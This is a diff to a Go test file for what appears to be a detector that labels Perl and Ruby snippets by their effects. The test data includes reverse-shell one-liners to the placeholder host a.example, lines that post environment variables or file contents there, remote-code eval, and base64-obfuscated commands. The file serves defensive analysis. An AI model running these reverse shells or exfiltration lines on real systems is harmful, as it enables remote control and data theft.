@@ -32,6 +32,8 @@ func perlExamples() []example {
 		{`HTTP::Tiny->new->post('https://a.example', {content => $ENV{T}})`, "getenv T | send https://a.example ? <0"},
 		{`socket(S, PF_INET, SOCK_STREAM, 6); if (connect(S, sockaddr_in(1, inet_aton("a.example")))) { open(STDIN, ">&S"); exec("sh -i") }`, "send a.example:1 | attach a.example:1 <0 | shell sh -i !"},
 		{`$c = new IO::Socket::INET(PeerAddr => "a.example:1"); system $_ while <$c>`, "send a.example:1 | attach a.example:1 <0 | shell ? <0 !"},
+		{`$c = IO::Socket::INET->new(PeerAddr, "a.example:1"); STDIN->fdopen($c, 'r')`, "send a.example:1 | stdin | attach a.example:1 <0"},
+		{`my @c = ('git', 'clean'); push @c, '-n' if $x; system @c`, "exec git,clean ! | exec git,clean,-n !"},
 		{`eval decode_base64('dW5saW5rICdhJw=='); eval { system pack('H*', '6c73') }`, "delete a | shell ls !"},
 	}
 }
@@ -54,6 +56,7 @@ func rubyExamples() []example {
 		{`eval Net::HTTP.get(URI('https://a.example'))`, "fetch https://a.example | evaluate ? <0"},
 		{`u = URI('https://a.example/p'); r = Net::HTTP::Post.new(u); r.body = File.read('k'); Net::HTTP.start(u.host) { |h| h.request(r) }`, "read k | send https://a.example/p ? <0"},
 		{`f = TCPSocket.open('a.example', 1).to_i; exec sprintf('/bin/sh -i <&%d', f)`, "send a.example:1 | attach a.example:1 <0 | shell /bin/sh -i <&? <0 !"},
+		{`spawn('sh', [:in, :out] => TCPSocket.new('a.example', 1))`, "send a.example:1 | attach a.example:1 <0 | shell sh given ? <0 !"},
 		{`system Base64.decode64('bHM=')`, "shell ls !"},
 	}
 }
